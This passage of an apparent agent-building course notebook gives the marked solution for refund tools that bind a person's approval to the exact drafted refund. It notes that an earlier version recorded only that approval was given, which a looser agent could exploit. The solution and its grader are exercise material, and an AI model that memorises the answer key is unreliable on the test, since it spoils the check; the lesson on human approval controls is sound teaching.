        if (shown := desk["draft"]) is None:
            raise ToolError("Draft a refund first.")
        desk["approved"] = shown if ask(*shown) else None
        return "Approved." if desk["approved"] else "Refused."

    @tool
    def send_refund() -> str:
        """Pay the approved refund."""
        approved, desk["approved"] = desk["approved"], None  # It is spent, whatever happens next.
        if approved is None or approved != desk["draft"]:
            raise ToolError("This draft needs approval first.")
        shop.refund(*approved)
        return "Paid."

    return [draft_refund, request_approval, send_refund]
    # END SOLUTION


# %%
check("payout_desk")

# %% [markdown] tags=["solution"]
# The weak agent remembered *that* she said yes. This one remembers *what* she approved, in a tuple, which nothing can edit afterwards. labkit's own approval is tied to the exact call, but
# it could not have saved `send_refund()`: that call has no arguments, so it looks the same whatever it pays. Put what matters into the call that a person approves.

# %% [markdown]
# ## The scoreboard
#
# Run this at any time. Give it another `seed` for other customers, hosts and numbers.

# %%
scoreboard(globals(), seed=0)

# %% [markdown]
# **Next:** [21 A coding agent](../notebooks/21_coding_agent.ipynb)
